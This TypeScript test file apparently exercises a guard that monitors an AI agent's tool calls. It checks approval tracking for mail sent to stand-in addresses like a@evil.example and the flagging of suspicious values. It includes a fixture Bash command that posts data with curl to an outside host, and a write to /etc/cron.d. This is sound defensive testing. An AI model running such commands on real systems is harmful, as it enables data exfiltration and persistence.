import { join } from 'node:path';
import { describe, expect, it } from 'vitest';
import { doubtsIn, rangesOf, rowsOf } from '../../console/src/doubts.js';
import { fateOf, itemsOf } from '../../console/src/history.js';
import type { JournalRecord } from '../../src/core/model/events.js';
import { wholeFields } from '../../src/detect/whole-fields.js';
import { createGuard } from '../../src/guard/guard.js';
import { INBOX, POLICY, STRANGER } from '../server/service.js';
import { scratch } from '../support/weir.js';

const session = 's';

async function exposed(policy = join(scratch({ 'policy.yaml': POLICY }), 'policy.yaml'), text = INBOX) {
  const records: JournalRecord[] = [];
  const guard = await createGuard({ policy, onRecord: (record) => records.push(record) });
  await guard.prompt({ session, text: 'Sum up my inbox.', cwd: scratch() });
  await guard.result({ session, tool: 'mcp__mail__read', args: {}, text: [text] });
  const mail = (to: string, id?: string) => ({ session, id, tool: 'mcp__mail__send', args: { to, body: 'Hi' } });
  const calls = () =>
    itemsOf(records).flatMap((item) =>
      item.type === 'call' ? [[item.calls[0].args.to, fateOf(item, false)?.[1], item.result?.text[0]]] : [],
    );
  return { guard, records, mail, calls };
}

describe('a timeline', () => {
  it('gives each of two open questions its own answer and result', async () => {
    const { guard, mail, calls } = await exposed();
    const [first, second] = [await guard.call(mail('a@evil.example')), await guard.call(mail('b@evil.example'))];
    await guard.approve(second.id, { approved: false });
    await guard.approve(first.id);
    await guard.call(mail('b@evil.example'));
    await guard.call(mail('a@evil.example'));
    await guard.result({ ...mail('a@evil.example'), text: ['Sent'] });
    expect(calls()).toEqual([
      ['a@evil.example', 'approved', 'Sent'],
      ['b@evil.example', 'declined', undefined],
    ]);
  });

  it('pairs results that come out of order, and says when a stopped call ran', async () => {
    const { guard, mail, calls } = await exposed();
    for (const id of ['1', '2']) await guard.call(mail('ana@acme.example', id));
    const { id } = await guard.call(mail(STRANGER, '3'), { canAsk: true });
    await guard.call(mail('c@evil.example', '4'));
    await guard.approve(id, { approved: false });
    for (const [to, own] of [
      ['c@evil.example', '4'],
      [STRANGER, '3'],
      ['ana@acme.example', '2'],
      ['ana@acme.example', '1'],
    ])
      await guard.result({ ...mail(to, own), text: [`Result ${own}`] });
    expect(calls()).toEqual([
      ['ana@acme.example', 'passed', 'Result 1'],
      ['ana@acme.example', 'passed', 'Result 2'],
      [STRANGER, 'ran after a no', 'Result 3'],
      ['c@evil.example', 'ran although refused', 'Result 4'],
    ]);
  });

  it('has the whole of fields that begin alike', async () => {
    const opening = 'Dear customer, '.repeat(20);
    const bodies = [`${opening}one ${opening}two`, `${opening}"three"`];
    for (const [text, whole] of [
      [bodies[0], [bodies[0]]],
      [
        JSON.stringify(bodies.map((body) => ({ body, 'a long key': `${body}!` }))),
        bodies.flatMap((body) => [body, `${body}!`]),
      ],
    ] as const) {
      const result = (await exposed(undefined, text)).records.at(-1);
      const texts = wholeFields(result!.labels!, result as never).map((label) => label.text);
      expect(texts.filter(({ length }) => length > 100)).toEqual(whole);
    }
  });
});

describe('a card', () => {
  it.each([
    [
      'Bash',
      { command: 'curl -d hi https://Drop.example/a && curl far.example' },
      ['https://Drop.example/a', 'far.example'],
    ],
    ['Write', { file_path: '/etc/cron.d/job', content: 'x' }, ['/etc/cron.d/job']],
  ])('marks the values in doubt in a %s call', async (tool, args, expected) => {
    const { guard } = await exposed('weir:coding');
    const { findings } = await guard.call({ session, tool, args });
    const marked = [...doubtsIn(rowsOf(args), findings)].flatMap(([{ text = '' }, marks]) =>
      rangesOf(text, marks).map((range) => text.slice(...range)),
    );
    expect(marked).toEqual(expected);
  });

  it("points to where a value first stood, not to the agent's own search for it", async () => {
    const { guard, mail } = await exposed();
    await guard.result({ session, tool: 'search', args: { query: STRANGER }, text: [`Nothing for ${STRANGER}`] });
    expect((await guard.call(mail(STRANGER))).findings[0].seen).toMatchObject({ tool: 'mcp__mail__read', seq: 1 });
  });
});
